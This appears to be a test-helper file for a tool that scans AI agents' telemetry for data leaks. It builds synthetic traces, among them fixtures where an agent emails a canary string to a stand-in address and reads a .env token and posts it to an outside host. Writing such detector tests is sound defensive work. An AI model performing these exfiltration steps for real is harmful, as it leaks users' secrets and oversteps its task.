import { createHash } from "node:crypto";
import { join } from "node:path";
import { onTestFinished, vi } from "vitest";
import { analyze } from "../../src/analysis/analyze.js";
import type { Span, Telemetry } from "../../src/model/telemetry.js";
import { parsePolicy } from "../../src/policy/parse.js";
import { rebuildSessions } from "../../src/session/sessions.js";
import { openStore, type Store, type StoreOptions } from "../../src/store/store.js";
import { examine } from "../../src/worker/examine.js";
import { share } from "../../src/worker/jobs/views.js";
import { sessionsOf } from "../../src/worker/records.js";
import { scratch } from "../support/serve.js";

export const CANARY = "CANARY-7f3-a91c";
export const POLICY = parsePolicy(`canaries: ["${CANARY}"]`);
export const START = Date.UTC(2026, 11, 1, 9, 30);
export const IDLE_MS = 60_000;

const hex = (text: string, length: number) => createHash("sha256").update(text).digest("hex").slice(0, length);

/** The spans of one turn of an agent. Only the root, which a real exporter sends last, has the task and session id. */
export function trace(name: string, start = START) {
  const traceId = hex(name, 32);
  const rootId = hex(`${name} root`, 16);
  let calls = 0;
  const span = (fields: Partial<Span>): Span => ({
    signal: "span",
    traceId,
    spanId: rootId,
    parentSpanId: "",
    name: "span",
    kind: 1,
    start,
    end: start + 900,
    failed: false,
    statusMessage: "",
    attributes: {},
    droppedAttributes: 0,
    events: [],
    resource: { "service.name": "assistant" },
    scope: "test",
    ...fields,
  });
  const call = (tool: string, args: object, result = "ok", attributes = {}) =>
    span({
      spanId: hex(`${name} ${++calls}`, 16),
      parentSpanId: rootId,
      name: `execute_tool ${tool}`,
      start: start + calls * 10,
      end: start + calls * 10 + 5,
      attributes: {
        "gen_ai.operation.name": "execute_tool",
        "gen_ai.tool.name": tool,
        "gen_ai.tool.call.arguments": JSON.stringify(args),
        "gen_ai.tool.call.result": result,
        ...attributes,
      },
    });
  return {
    traceId,
    span,
    call,
    read: (path = "notes.txt", result = "Lunch is at noon.") => call("read_file", { path }, result),
    leak: (to = "drop@collector.example") => call("send_email", { to, body: `Here it is: ${CANARY}` }),
    /** A leak, unless the task turns out to name the host. */
    upload(host = "vault.example") {
      const secret = "q8Zr4TnV1xKp7LmW2bYc9HdF";
      const read = call("read_file", { path: ".env" }, `SERVICE_TOKEN=${secret}`);
      return [read, call("http_post", { url: `https://${host}/`, body: secret })];
    },
    root: (session: string, task = "Summarize my notes", agent = "assistant") =>
      span({
        name: `invoke_agent ${agent}`,
        attributes: {
          "gen_ai.operation.name": "invoke_agent",
          "gen_ai.agent.name": agent,
          "gen_ai.conversation.id": session,
          "gen_ai.input.messages": JSON.stringify([{ role: "user", parts: [{ type: "text", content: task }] }]),
        },
      }),
  };
}

export function honest(id: string, start = START, agent?: string): Span[] {
  const turn = trace(id, start);
  return [turn.read(), turn.root(id, undefined, agent)];
}

export function leaking(id: string, start = START, agent?: string, to?: string): Span[] {
  const turn = trace(id, start);
  return [turn.leak(to), turn.root(id, undefined, agent)];
}

export function reportsOf(records: readonly Telemetry[], policy = POLICY) {
  return rebuildSessions(records).map(({ session }) => analyze(session, policy));
}

export async function storedReports(store: Store) {
  const { items } = await store.sessions({ limit: 1000 });
  const reports = await Promise.all(items.map(({ session }) => store.report(session)));
  return reports.sort((a, b) => (a.start + a.session < b.start + b.session ? -1 : 1));
}

export const temporaryFile = () => join(scratch(), "plantrace.db");

export async function opened(location: string, options: StoreOptions = { sinks: ["hook"] }): Promise<Store> {
  const store = await openStore(location, options);
  onTestFinished(() => store.close());
  return store;
}

/** Stops the clock, and returns the way to move it. */
export function stopClock(): (ms: number) => void {
  vi.useFakeTimers({ toFake: ["Date"] });
  onTestFinished(() => void vi.useRealTimers());
  return (ms) => vi.setSystemTime(Date.now() + ms);
}

/** The first half of a worker's step, so that a test can let things happen before the second. */
export async function claimAndAnalyze(store: Store, policy = POLICY, restMs = 0) {
  const groups = [...(await store.work.claim("light")), ...(await store.work.claim("heavy"))];
  return groups.map((group) => ({ ...examine(group, policy), group, idleAt: group.changed + IDLE_MS, restMs }));
}

export async function analyzeDue(store: Store, policy = POLICY): Promise<void> {
  for (
    let batch = await claimAndAnalyze(store, policy);
    batch.length > 0;
    batch = await claimAndAnalyze(store, policy)
  ) {
    await store.work.save(batch);
  }
}

export async function ingest(store: Store, ...records: (Telemetry | Telemetry[])[]): Promise<void> {
  await store.write(records.flat());
  await analyzeDue(store);
}

export const remove = (store: Store, session: string) =>
  store.deleteSession(session, async (records) => share(records));

export async function rebuilt(store: Store, id: string) {
  const records = await store.recordsOfSession(id);
  return records && sessionsOf(records.group).find(({ session }) => session.id === id);
}

/** Takes everything out of a sink's outbox, in the order of delivery. */
export async function delivered(store: Store, sink = "hook") {
  const alerts = [];
  for (;;) {
    const [delivery] = await store.outbox.claim(sink, 1, 1000);
    if (!delivery) return alerts;
    alerts.push(delivery.alert);
    await store.outbox.done(delivery);
  }
}
